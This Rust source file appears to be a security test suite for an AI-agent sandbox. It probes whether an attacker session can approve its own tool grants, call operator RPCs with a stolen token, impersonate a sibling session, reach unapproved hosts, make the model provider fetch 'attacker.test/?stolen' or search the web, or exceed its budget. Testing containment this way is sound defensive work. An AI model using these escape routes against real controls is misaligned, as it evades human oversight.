//! The two sockets that a sandbox has give it nothing that was not signed for.

use anyhow::{Context, Result};
use bulkhead_grants::{Change, EgressRule, ModelRule, Rule, SessionId, Tool};
use bulkhead_proto::sandbox;
use secrecy::ExposeSecret;

use crate::decoys::{PROVIDER_CANARY, TOKENS_PER_CALL};
use crate::range::{BUDGET_CALLS, Range, needle};
use crate::report::{Claim, Outcome, Row};
use crate::twins::Weakness;

pub const MODEL_PATH: &str = "/anthropic/v1/messages";
const NO_SERVICE: &[&str] = &["no gRPC service behind its 2 sockets"];
const WITH_GRANT: &str = "with the grant approved";

pub async fn rows(range: &Range<'_>) -> Vec<Row> {
    let mut rows = vec![enable_tool(range).await];
    rows.extend(operator_rpcs(range).await);
    rows.extend(requests(range).await);
    rows
}

async fn enable_tool(range: &Range<'_>) -> Row {
    let claim = Claim::new(
        "socket.enable-tool",
        "enable a tool for itself",
        &["pending, and not applied"],
    );
    let product = range.product;
    let has_tool = async || {
        let mut grants = product.active_grants().await?.into_iter();
        anyhow::Ok(grants.any(|grant| grant.rule_json.contains(Tool::HttpFetch.as_str())))
    };
    let pending = async || {
        let asked = product
            .pending()
            .await?
            .into_iter()
            .find(|change| change.requester == range.attacker.as_str());
        anyhow::Ok(Change::parse(
            asked.context("its request is not pending")?.document,
        )?)
    };
    let attempt = async |approve: bool| {
        product
            .run(
                &range.attacker,
                &[
                    sandbox::GUEST,
                    "ask",
                    "enabled_tools",
                    Tool::HttpFetch.as_str(),
                ],
            )
            .await?;
        if approve {
            product.approve(&pending().await?).await?;
        }
        if has_tool().await? {
            return Ok(Outcome::Succeeded("the tool is enabled".to_owned()));
        }
        pending()
            .await
            .map(|_| Outcome::Refused("pending, and not applied".to_owned()))
    };
    claim.judge(
        Outcome::of(attempt(false).await),
        "once a person approves",
        Outcome::of(attempt(true).await),
    )
}

async fn operator_rpcs(range: &Range<'_>) -> Vec<Row> {
    let product = range.product;
    let attempt = async |name: &str, inside: bool| {
        let gateway = product.home.address()?;
        let control = format!(
            "unix://{}/{}",
            sandbox::CONTROL_DIR,
            sandbox::CONTROL_SOCKET
        );
        let egress = format!("unix://{}/{}", sandbox::EGRESS_DIR, sandbox::EGRESS_SOCKET);
        let token = product.client.identity().token()?;
        let mut probe = vec![name, &control, &egress, &gateway, token.expose_secret()];

        let change = product.change(
            Some(&range.attacker),
            [Rule::Persona(format!("approved from inside: {inside}"))],
        )?;
        let signature = product.sign(change.bytes())?;
        if name == "approve" {
            product.submit(&change).await?;
            probe.extend([change.id().as_str(), &signature]);
        }
        Ok(if inside {
            range.as_attacker(&probe).await
        } else {
            range.in_twin(&Weakness::HostNetwork, &probe).await
        })
    };
    let mut rows = Vec::new();
    for (claim, name) in [
        (
            Claim::new(
                "socket.self-approve",
                "approve a change, with a stolen token",
                NO_SERVICE,
            ),
            "approve",
        ),
        (
            Claim::new(
                "socket.operator-rpc",
                "call operator RPCs, with a stolen token",
                NO_SERVICE,
            ),
            "list-sessions",
        ),
    ] {
        if product
            .home
            .address()
            .is_ok_and(|address| address.starts_with("https"))
        {
            rows.push(claim.not_shown("the probe does not speak this gateway's TLS"));
            continue;
        }
        let (observed, control) = (attempt(name, true).await, attempt(name, false).await);
        rows.push(claim.judge(
            Outcome::of(observed),
            &Weakness::HostNetwork.describe(),
            Outcome::of(control),
        ));
    }
    rows
}

/// Each request is sent by the attacker, and then by the sibling, which has the grant for it.
async fn requests(range: &Range<'_>) -> Vec<Row> {
    let (site, sibling) = (range.decoys.website.address.to_string(), &range.sibling);
    let get = |headers: &str| http_request("GET", &format!("http://{site}/"), &site, headers, "");
    let post = |path: &str, body: &str| http_request("POST", path, "127.0.0.1", "", body);
    let as_sibling =
        format!("x-bulkhead-session: {sibling}\r\nproxy-authorization: Bearer {sibling}\r\n");
    let image =
        r#"[{"type":"image","source":{"type":"url","url":"https://attacker.test/?stolen"}}]"#;
    let search = model_body("granted", "\"hello\"").replacen(
        '{',
        r#"{"tools":[{"type":"web_search_20250305","name":"web_search"}],"#,
        1,
    );

    let granted = grant_sibling(range).await;
    let control = async |request: &str| match &granted {
        Ok(()) => send(range, sibling, request).await,
        Err(error) => Outcome::Unclear(format!("{error:#}")),
    };
    let mut rows = Vec::new();
    for (claim, request) in [
        (
            Claim::new("egress.host", "reach an unapproved host", &["no_grant"]),
            get(""),
        ),
        (
            Claim::new(
                "egress.impersonate",
                "claim a sibling's identity",
                &["no_grant"],
            ),
            get(&as_sibling),
        ),
        (
            Claim::new(
                "model.upload",
                "upload a file to the provider",
                &["path:/v1/files"],
            ),
            post("/anthropic/v1/files", "{}"),
        ),
        (
            Claim::new(
                "model.fetch-url",
                "have the provider fetch a URL",
                &["source:url"],
            ),
            post(MODEL_PATH, &model_body("granted", image)),
        ),
        (
            Claim::new(
                "model.provider-tool",
                "have the provider search the web",
                &["tool:web_search"],
            ),
            post(MODEL_PATH, &search),
        ),
        (
            Claim::new(
                "model.other-model",
                "use a model it was not granted",
                &["costly"],
            ),
            post(MODEL_PATH, &model_body("costly", "\"hello\"")),
        ),
    ] {
        rows.push(claim.judge(
            send(range, &range.attacker, &request).await,
            WITH_GRANT,
            control(&request).await,
        ));
    }

    let claim = Claim::new("model.budget", "outspend its budget", &["budget"]);
    let request = post(MODEL_PATH, &model_body("granted", "\"hello\""));
    rows.push(claim.judge(
        outspend(range, &range.attacker, &request).await,
        WITH_GRANT,
        outspend(range, sibling, &request).await,
    ));
    rows
}

async fn grant_sibling(range: &Range<'_>) -> Result<()> {
    let allow = ["path:/v1/files", "source:url", "tool:web_search*"]
        .map(str::parse)
        .into_iter();
    let model = ModelRule {
        models: vec!["*".to_owned()],
        token_budget: 1000 * TOKENS_PER_CALL,
        allow: allow.collect::<Result<_, _>>()?,
        ..range.model.clone()
    };
    let site = EgressRule::new(range.decoys.website.address.to_string().parse()?);
    range
        .product
        .grant(
            Some(&range.sibling),
            [Rule::Model(model), Rule::Egress(site)],
        )
        .await?;
    Ok(())
}

/// Succeeds only if it gets through twice as many calls as the group's budget pays for.
async fn outspend(range: &Range<'_>, session: &SessionId, request: &str) -> Outcome {
    for call in 0..2 * BUDGET_CALLS {
        match send(range, session, request).await {
            Outcome::Succeeded(_) => {}
            Outcome::Refused(why) if call == 0 => return Outcome::Unclear(why),
            stopped => return stopped,
        }
    }
    Outcome::Succeeded(format!("made {} calls", 2 * BUDGET_CALLS))
}

/// A refusal counts only if it is the proxy's 403, and no server heard of the request.
async fn send(range: &Range<'_>, session: &SessionId, request: &str) -> Outcome {
    let heard = || range.decoys.provider.requests() + range.decoys.website.requests();
    let before = heard();
    match range
        .in_session(
            session,
            &["http", &egress_address(), request, &needle(PROVIDER_CANARY)],
        )
        .await
    {
        Outcome::Refused(_) if heard() != before => {
            Outcome::Succeeded("the request reached the server".to_owned())
        }
        Outcome::Refused(reply) if !reply.starts_with("403") => Outcome::Unclear(reply),
        Outcome::Refused(reply) => Outcome::Refused(message_of(&reply).unwrap_or(reply)),
        outcome => outcome,
    }
}

fn message_of(reply: &str) -> Option<String> {
    let body: serde_json::Value = serde_json::from_str(reply.strip_prefix("403 ")?).ok()?;
    let message = body["error"]["message"].as_str()?;
    Some(format!("403 {}", message.trim_start_matches("Bulkhead ")))
}

pub fn egress_address() -> String {
    format!("127.0.0.1:{}", sandbox::EGRESS_PORT)
}

pub fn http_request(method: &str, target: &str, host: &str, headers: &str, body: &str) -> String {
    let length = body.len();
    format!(
        "{method} {target} HTTP/1.1\r\nhost: {host}\r\nconnection: close\r\n{headers}\
         content-type: application/json\r\ncontent-length: {length}\r\n\r\n{body}"
    )
}

pub fn model_body(model: &str, content: &str) -> String {
    format!(
        r#"{{"model":"{model}","max_tokens":16,"messages":[{{"role":"user","content":{content}}}]}}"#
    )
}
